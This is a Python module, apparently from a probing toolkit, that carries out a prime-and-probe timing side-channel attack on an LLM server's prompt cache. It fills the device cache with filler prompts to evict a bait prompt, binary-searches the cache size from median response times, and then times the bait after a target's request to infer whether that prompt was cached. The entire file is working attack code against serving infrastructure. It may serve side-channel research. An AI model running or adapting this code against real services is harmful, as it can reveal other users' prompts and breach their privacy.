"""Prime and probe: a miss takes blocks on the device, which pushes out the least recently used."""

from bisect import bisect_left
from collections.abc import Sequence
from functools import partial
from statistics import median

from keyturn.client.probing.crowd import Guest
from keyturn.client.probing.guessing import Seen, Times, Track
from keyturn.client.probing.prompts import Prompts, Target
from keyturn.client.probing.stopwatch import Stopwatch

TRIALS = 10  # of which all but one must be slower when full; chance does that once in a hundred
REPEATS = 5  # for each step of the search


class Squatter:
    """Sends a bait, then just so many fillers that one more prompt pushes the bait off.

    Its return then costs a revive, or a miss if the fillers have used up this account's parking.
    """

    def __init__(self, watch: Stopwatch, prompts: Prompts, guest: Guest, pause_ms: float) -> None:
        self._ask, self._pause = partial(watch.ask, guest), partial(watch.wait, pause_ms)
        self._prompts, self._bait = prompts, prompts.fresh()
        self._fillers: list[str] = []

    @staticmethod
    def most_requests(most_fillers: int, games: int) -> int:
        rounds = 2 * TRIALS + REPEATS * most_fillers.bit_length() + games
        return rounds * (most_fillers + 2)

    def fill(self, most_fillers: int, track: Track) -> tuple[bool, Times]:
        """Whether timing found the device's size, and the bait's time without and with fillers."""
        fillers = [self._prompts.fresh() for _ in range(most_fillers)]
        # As many requests on both sides, so that only the room that they take differs.
        trials = [
            (self._bait_after(fillers[:1] * most_fillers), self._bait_after(fillers))
            for _ in track(range(TRIALS), "filling the device")
        ]
        times = Times(*map(median, zip(*trials, strict=True)))
        if sum(full <= empty for empty, full in trials) > 1:
            return False, times

        def pushed_off(count: int) -> bool:
            ms = median(self._bait_after(fillers[:count]) for _ in range(REPEATS))
            return not times.looks_like_hit(ms)

        enough = bisect_left(range(most_fillers), True, lo=2, key=pushed_off)
        self._fillers = fillers[: enough - 2]  # the target's own prompt and its miss are the rest
        return True, times

    def in_cache(self, target: Target, hit: bool) -> Seen:
        self._prime(self._fillers)
        target.request(hit=True)()  # back onto the device: from parking, a hit takes blocks too
        target.request(hit)()
        return {"occupancy": self._probe()}

    def _bait_after(self, fillers: Sequence[str]) -> float:
        self._prime(fillers)
        return self._probe()

    def _prime(self, fillers: Sequence[str]) -> None:
        for prompt in self._bait, *fillers:
            self._ask(prompt)

    def _probe(self) -> float:
        self._pause()  # or work left from the last request would be timed too
        return self._ask(self._bait).ms
